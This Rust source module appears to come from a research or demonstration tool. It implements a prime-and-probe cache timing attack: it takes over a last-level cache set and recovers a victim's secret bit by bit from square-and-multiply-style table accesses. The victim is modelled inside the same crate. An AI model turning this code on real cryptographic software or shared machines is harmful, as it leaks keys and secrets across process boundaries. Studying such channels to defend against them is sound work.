//! Probes that take over one set of the last-level cache, and learn a bit at a time
//! whether the victim used its line there. They flush nothing of the victim's as they read.

use anyhow::{Result, bail};

use crate::eviction::{Medium, Pool, WATCHED};
use crate::memory::{Line, PAGE};
use crate::timing::{cycles, miss_threshold, typical};
use crate::victim::{Habit, IDLE_STEP, TABLE_PAGES, Victim};
use crate::{Probe, cover};

/// The kernel uses some sets at every exchange, so several pages may have to be tried.
const PAGES_TO_TRY: usize = 8;
/// Steps after each byte in which the victim does nothing. A one among them is noise.
const CONTROLS: usize = 2;
/// Another set is slow to find, and noise may pass.
const TRIES_IN_A_SET: usize = 3;
/// Timings that are thrown away for a slow clock, before the probe waits for a quick one.
const SPOILT_TIMINGS: usize = 16;
const LONGEST_WAIT: usize = 100;

/// Reads the line for each one bit, as square-and-multiply does.
pub const HABIT: Habit = |secret, step| (secret.get(step / 8)? >> (step % 8) & 1 == 1).then_some(0);

#[derive(Clone, Copy)]
pub enum Timed {
    /// The set's refilling, after a step of the victim's process.
    Refill,
    /// A step of the victim, called as a library is.
    Victim,
}

pub struct CacheSet {
    pool: Pool,
    timed: Timed,
    rivals: Vec<Line>,
    /// The line's offset in the victim's table.
    watched: usize,
    /// The least time that shows a miss to memory.
    miss: u64,
    threshold: u64,
}

impl CacheSet {
    pub fn prepare(medium: Medium, timed: Timed, victim: &Victim) -> Result<Self> {
        let mut probe = Self {
            pool: Pool::new(medium)?,
            timed,
            rivals: Vec::new(),
            watched: 0,
            miss: 0,
            threshold: 0,
        };
        probe.settle(victim, 0).map(|()| probe)
    }

    /// Takes the first quiet set among the table's pages, from `first_page` on.
    fn settle(&mut self, victim: &Victim, first_page: usize) -> Result<()> {
        for page in (first_page..first_page + PAGES_TO_TRY).map(|page| page % TABLE_PAGES) {
            self.watched = page * PAGE + WATCHED;
            let line = victim.table.line(self.watched);
            // Afresh, in case the clock was disturbed when the last page failed.
            self.miss = miss_threshold(line)?;
            let Some(rivals) = self.pool.rivals_of(line, self.miss) else {
                continue;
            };
            self.rivals = rivals;
            for _ in 0..TRIES_IN_A_SET {
                if self.calibrate(victim)? {
                    return Ok(());
                }
            }
        }
        bail!(
            "found nothing that evicts the victim's line: this needs an inclusive last-level cache of at most 8 MiB"
        )
    }

    /// Takes a new threshold, if a use of the line shows at all.
    fn calibrate(&mut self, victim: &Victim) -> Result<bool> {
        let line = victim.table.line(self.watched);
        let quiet = typical(|| self.time(victim, IDLE_STEP, || ()))?;
        let disturbed = typical(|| self.time(victim, IDLE_STEP, || line.load()))?;
        let shows = disturbed > quiet + self.miss / 2;
        if shows {
            self.threshold = quiet.midpoint(disturbed);
        }
        Ok(shows)
    }

    /// `imitation` does what the victim might, to show how that would look.
    fn time(&self, victim: &Victim, step: usize, imitation: impl Fn()) -> Result<u64> {
        // A read of the clock that traps takes as long as a whole set of misses.
        let clock_is_quick = || cycles(|| ()) < 4 * self.miss;
        for _ in 0..SPOILT_TIMINGS {
            let time = self.time_once(victim, step, &imitation)?;
            if clock_is_quick() {
                return Ok(time);
            }
        }
        for _ in 0..LONGEST_WAIT {
            if clock_is_quick() {
                break;
            }
        }
        self.time_once(victim, step, &imitation)
    }

    fn time_once(&self, victim: &Victim, step: usize, imitation: impl Fn()) -> Result<u64> {
        let disturbed = cover::between_rounds();
        match self.timed {
            // Each timing also fills the set for the next.
            Timed::Refill => {
                if disturbed {
                    self.pool.fill_untimed(&self.rivals);
                }
                imitation();
                victim.step(step, self.watched)?;
                Ok(self.pool.fill(&self.rivals))
            }
            Timed::Victim => {
                self.pool.fill_untimed(&self.rivals);
                // Another line of the page, so that only the watched one is left to miss.
                victim.call(step, self.watched - WATCHED);
                Ok(cycles(|| {
                    imitation();
                    victim.call(step, self.watched);
                }))
            }
        }
    }

    /// Under a threshold that is too high, every bit reads as zero.
    fn can_see_a_one(&self, victim: &Victim) -> Result<bool> {
        let line = victim.table.line(self.watched);
        let time = typical(|| self.time(victim, IDLE_STEP, || line.load()))?;
        Ok(time > self.threshold)
    }

    /// The byte's bits, and above them the controls.
    fn read_bits(&self, victim: &Victim, index: usize) -> Result<u16> {
        let steps = (index * 8..).take(8).chain([IDLE_STEP; CONTROLS]);
        let slow = |step| anyhow::Ok(self.time(victim, step, || ())? > self.threshold);
        let mut bits = 0;
        for (bit, step) in steps.enumerate() {
            // Noise looks like a one, so a one must show twice.
            bits |= u16::from(slow(step)? && slow(step)?) << bit;
        }
        Ok(bits)
    }
}

impl Probe for CacheSet {
    /// A set that was quiet can turn noisy, as when a change of level alters the kernel's path.
    fn read_byte(&mut self, victim: &Victim, index: usize) -> Result<Option<u8>> {
        for _ in 0..PAGES_TO_TRY {
            for _ in 0..TRIES_IN_A_SET {
                if let Ok(byte) = u8::try_from(self.read_bits(victim, index)?)
                    && (byte > 0 || self.can_see_a_one(victim)?)
                {
                    return Ok(Some(byte));
                }
                self.calibrate(victim)?;
            }
            self.settle(victim, self.watched / PAGE + 1)?;
        }
        Ok(None)
    }
}
